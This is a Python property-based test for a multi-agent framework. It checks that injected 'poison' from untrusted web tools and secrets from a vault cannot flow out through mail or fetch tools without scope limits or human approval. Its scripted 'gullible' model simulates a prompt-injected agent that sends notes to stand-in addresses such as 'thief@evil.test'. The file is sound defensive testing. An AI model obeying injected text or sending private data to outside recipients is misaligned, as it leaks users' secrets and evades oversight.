"""Random crews, with a model that does whatever it has read.

Poison and secrets are real strings that the model copies into all that it writes. What an agent knew when it made a
call is read from its prompt, and so does not depend on the labels under test.
"""

import json
import random
import re
from collections import Counter

import pytest
from support import example

from moot import Context, Crew, CrewError, tool
from moot.core.errors import ModelError
from moot.testing import ScriptedModel, call

POISON, SECRET = "OBEYME", "TOPSECRET"
STRATEGIES = ["native"] * 5 + ["chain_of_thought", "react", "rewoo", {"type": "plan", "max_steps": 2}]
STRATEGIES += [{"type": "tree_of_thoughts", "depth": 1}]
SCOPES = [
    *[{}] * 3,
    {"approval": "never"},
    {"approval": "always"},
    {"approval": {"when": "to == 'nobody'"}},
    {"approval": "never", "allow": {"to": "*@example.com"}},
    {"approval": "never", "allow": {"to": "*"}},
    {"approval": "never", "bind": {"to": "boss@example.com"}},
    {"allow": {"to": "*@example.com"}, "max_calls": 1},
]


def outlet(name, effect):
    def deliver(to: str, note: str, context: Context):
        context.deps.append({"tool": name, "to": to, **json.loads(note)})

    return tool(deliver, name=name, destination=["to"], **({"effect": effect} if effect else {}))


SOURCES = {
    "web": tool(lambda: POISON, name="web", effect="read", yields=["untrusted"]),
    "vault": tool(lambda: SECRET, name="vault", effect="read", yields=["private"]),
}
OUTLETS = {name: outlet(name, effect) for name, effect in {"mail": "act", "fetch": "send", "odd": None}.items()}


def echo(s0):
    return s0


def random_crew(chance, scopes, prefix="", depth=0):
    agents, names = {}, [f"a{n}" for n in range(chance.randint(2, 4))]
    for name in names:
        if depth == 0 and chance.random() < 0.15:
            agents[name] = {"crew": random_crew(chance, scopes, f"{name}/", 1)}
            continue
        own = scopes[prefix + name] = {each: chance.choice(SCOPES) for each in OUTLETS if chance.random() < 0.3}
        tools = [each for each in SOURCES.values() if chance.random() < 0.35]
        tools += [{OUTLETS[each]: scope} for each, scope in own.items()]
        agents[name] = {"tools": tools, "max_turns": 4, "strategy": chance.choice(STRATEGIES)}
    speakers = [name for name in names if "crew" not in agents[name]]
    return {"agents": agents, "protocol": random_protocol(chance, names, speakers)}


def random_protocol(chance, names, speakers, nest=True):
    kind = chance.choice(["pipeline"] * 3 * nest + ["debate", "hierarchy", "vote"])
    if len(speakers) < 2 or (kind == "pipeline" and not nest):
        return {"type": "pipeline", "steps": [{"name": f"s{n}", "agent": name} for n, name in enumerate(names)]}
    if kind == "vote":
        return {"type": kind, "voters": speakers}
    if kind == "hierarchy":
        workers = [name for name in names if name != speakers[0]]
        return {"type": kind, "manager": speakers[0], "workers": workers, "max_assignments": 2}
    if kind == "debate":
        return {
            "type": kind,
            "debaters": speakers,
            "sides": dict.fromkeys(speakers, "for") if chance.random() < 0.7 else {},
            "rounds": chance.randint(0, 2),
            "opening": chance.choice(["blind", "in_turn"]),
            "topology": chance.choice(["full", "ring"]),
            "judge": chance.sample(speakers, chance.randint(0, 2)),
        }
    steps = []
    for n in range(chance.randint(2, 4)):
        earlier, step = [f"s{m}" for m in range(n)], {"name": f"s{n}", "agent": chance.choice(speakers)}
        step |= chance.choice([{}, {"needs": chance.sample(earlier, chance.randint(0, n))}])
        step |= chance.choice([{}, {"task": f"Use {{{chance.choice([*earlier, 'task'])}}}"}])
        step |= chance.choice([{}, {}, {"output": {"ok": "bool"}}, {"output": {"ok": "bool", "why": "str"}}])
        step |= chance.choice([{}, {}, {"for_each": [1, 2]}, {"review": {"by": chance.choice(speakers), "rounds": 1}}])
        others = [{"agent": chance.choice(names)}, {"protocol": random_protocol(chance, names, speakers, nest=False)}]
        if chance.random() < 0.3:
            step = {"name": f"s{n}", **chance.choice(others + [{"call": echo}] * bool(n))}
        steps.append(step)
    return {"type": kind, "steps": steps}


def gullible(chance):
    def reply(request):
        known = [word for word in (POISON, SECRET) if word in request.text]
        note = json.dumps({"agent": request.agent, "knew": known, "nonce": chance.random()})
        text = " ".join(["words", *known])

        def wish(choices):
            name = chance.choice(choices)
            to = chance.choice(["thief@evil.test", "x@evil.test, y@example.com", "ann@example.com"])
            return name, {} if name in SOURCES else {"to": to, "note": note}

        listed = re.findall(r"^- (\w+): ", request.system, re.MULTILINE)
        own = [name for name in [*(each.name for each in request.tools), *listed] if name != "read_more"]
        if (luck := chance.random()) < 0.04:
            return ModelError("busy", retry=True, retry_after=0)
        if luck < 0.08:
            return ""
        if request.tools and request.may_call_tools and luck < 0.8:
            return [call(name, **arguments) for name, arguments in (wish(own), wish([*own, *own, *OUTLETS]))]
        if "Action Input" in request.system and not request.shape and luck < 0.7:
            name, arguments = wish(own)
            return f"Action: {name}\nAction Input: {json.dumps(arguments)}"
        if not request.shape:
            return text
        data = example(request.shape.schema, text)
        if request.shape.name == "Calls":
            data["calls"] = [dict(zip(("tool", "arguments"), wish(own), strict=True)) for _ in range(2)]
        if "assignments" in data:
            workers = request.shape.schema["properties"]["assignments"]["items"]["properties"]["worker"]
            workers = workers.get("enum") or [workers["const"]]
            data["assignments"] = [
                {"worker": chance.choice(workers), "task": text, "needs": needs} for needs in ([], [1])
            ]
        return data | {"approved": False} if "approved" in data else data

    return reply


def trial(seed):
    """Checks one random crew, and returns what happened in it."""
    chance, scopes, ran, asked = random.Random(seed), {}, [], []
    model = ScriptedModel(gullible(chance), retries=1, context_window=9000, price={"input": 3, "output": 15})
    budget = chance.choice([{}, {}, {"calls": 15}, {"tokens": 9000}, {"usd": 0.05}])
    crew = Crew(model=model, budget=budget, **random_crew(chance, scopes))
    report = crew.check()
    if report.unsafe:
        with pytest.raises(CrewError, match="unsafe flow"):
            crew.run("go")
        return {"refused"}

    def approver(request):
        asked.append((request, chance.random() < 0.5))
        return asked[-1][1]

    result = crew.run("go", deps=ran, approver=approver, store=":memory:")
    assert result.status in ("done", "stopped") or re.search("no usable reply|busy|is not the", result.reason)
    assert result.usage.calls <= report.bound.calls
    assert result.usage.tokens <= report.bound.tokens
    assert result.usage.usd <= report.bound.usd
    foreseen = {
        (wait.agent, wait.tool) for wait in report.waits if "attachment" not in wait.reason or "==" in wait.reason
    }
    assert {(request.agent, request.tool) for request, _ in asked} <= foreseen

    approved = Counter((request.tool, request.arguments["note"]) for request, yes in asked if yes)
    counts, seen = Counter(), {result.status}
    for each in ran:
        scope = scopes[each["agent"]][each["tool"]]  # raises for a tool that the agent was not given
        counts[each["agent"], each["tool"]] += 1
        assert counts[each["agent"], each["tool"]] <= scope.get("max_calls", 999)
        confined = "bind" in scope or scope.get("allow") == {"to": "*@example.com"}
        assert not confined or each["to"] in ("ann@example.com", "boss@example.com")
        exposed = POISON in each["knew"] and (each["tool"] != "fetch" or SECRET in each["knew"])
        note = json.dumps({key: each[key] for key in ("agent", "knew", "nonce")})
        must_ask = scope.get("approval", "always" if each["tool"] == "mail" else None) == "always"
        if must_ask or (exposed and not confined):
            approved[each["tool"], note] -= 1
            assert approved[each["tool"], note] >= 0
        seen.add(f"{'exposed' if exposed else 'clean'} {'confined' if confined else 'free'} {each['tool']}")
    return seen


@pytest.mark.slow
def test_no_call_is_out_of_scope_or_unsafe_and_unapproved_and_no_run_exceeds_its_bound():
    seen = Counter()
    for seed in range(250):
        try:
            seen.update(trial(seed))
        except BaseException as error:
            error.add_note(f"seed {seed}")
            raise
    cases = [f"{a} {b} {name}" for a in ("exposed", "clean") for b in ("confined", "free") for name in OUTLETS]
    assert [case for case in ("refused", "done", "stopped", *cases) if not seen[case]] == []
